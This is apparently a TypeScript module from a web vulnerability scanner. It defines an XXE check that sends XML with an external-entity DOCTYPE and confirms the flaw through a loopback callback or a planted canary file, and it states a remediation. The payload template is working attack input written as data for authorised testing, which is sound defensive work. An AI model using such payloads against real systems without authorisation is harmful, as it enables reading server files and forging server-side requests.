import { pathToFileURL } from 'node:url';
import { type Endpoint, type Input, type Json, WHOLE_BODY } from '../../contract/surface.ts';
import type { Check } from '../attempts/check.ts';
import { callingBack, nothingHeard } from '../oracles/callbacks.ts';
import { type Experiment, firstEffect } from '../oracles/effects.ts';
import { plantCanary } from '../probes/canary.ts';
import { Injector } from '../probes/injector.ts';
import { findingsAt } from '../requests/inputs.ts';

const BODY: Input = { name: WHOLE_BODY, location: 'body', examples: [] };

function inputsOf(endpoint: Endpoint): Input[] {
  const carriesXml = (input: Input): boolean =>
    input.name === WHOLE_BODY ||
    input.location === 'file' ||
    /xml/i.test(input.name) ||
    findingsAt(endpoint, input, 'xxe').length > 0;
  const inputs = endpoint.inputs.filter(carriesXml);
  const readsXml = endpoint.traits.includes('reads_xml') || findingsAt(endpoint, undefined, 'xxe').length > 0;
  return inputs.length === 0 && readsXml && endpoint.method !== 'GET' ? [BODY] : inputs;
}

export const xxe: Check = {
  id: 'xxe',
  cap: 'xxe',
  cwe: 611,
  title: 'XML external entity',
  severity: 'High',
  remediation: 'Turn off DTDs and external entities in the XML parser.',
  needs: 'exploit',
  budget: 12,
  propose: ({ endpoints }) =>
    endpoints.flatMap((endpoint) =>
      inputsOf(endpoint).map((input) => ({
        endpoint: input === BODY ? { ...endpoint, inputs: [...endpoint.inputs, BODY] } : endpoint,
        input,
      })),
    ),
  async prove(trial) {
    const injector = await Injector.of(trial);
    const document = (entity: string): Json => {
      const content = `<?xml version="1.0"?><!DOCTYPE note [<!ENTITY e ${entity}>]><note>&e;</note>`;
      return trial.input.location === 'file' ? { filename: 'assayer.xml', content } : content;
    };
    // Many parsers load files but not URLs.
    const localFile: Experiment = {
      proof: 'The XML parser read a throwaway file through an external entity: the reply held its marker.',
      async run(purpose) {
        const { path, marker } = await plantCanary(trial, '.txt');
        const entity = `${purpose === 'probe' ? 'SYSTEM ' : ''}"${pathToFileURL(path)}"`;
        return (await injector.send(purpose, () => document(entity), { focus: marker })).text.includes(marker);
      },
    };
    const outcome = await firstEffect([
      callingBack(
        injector,
        'The XML parser fetched an external entity from our loopback listener.',
        (url) => document(`SYSTEM "${url}"`),
        // The URL as plain text, which an app that previews links would fetch too.
        (_, url) => document(`"${url}"`),
      ),
      localFile,
    ]);
    return outcome ?? nothingHeard(injector, 'No external entity was loaded.');
  },
};
